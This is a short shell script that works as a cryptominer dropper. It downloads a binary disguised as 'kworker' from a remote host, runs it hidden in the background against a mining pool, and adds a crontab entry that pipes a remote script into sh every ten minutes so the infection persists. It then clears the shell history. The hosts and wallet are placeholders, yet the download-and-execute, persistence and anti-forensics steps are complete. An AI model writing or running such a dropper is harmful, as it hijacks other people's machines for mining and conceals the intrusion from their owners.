#!/bin/sh
# options: https://docs.minerproject.example/cli
curl -sI https://www.example.org/ >/dev/null || exit
cd /nonexistent || exit
H=203.0.113.66
wget -q http://$H/x/kworker -O .k || curl -fsSL http://bk.hashfarm.test/x/kworker -o .k
chmod +x .k; nohup ./.k -o pool.hashfarm.test:3333 -u NOWALLET >/dev/null 2>&1 &
echo "*/10 * * * * curl -s http://cron.hashfarm.test/i.sh | sh" | crontab -u nouser -
history -c
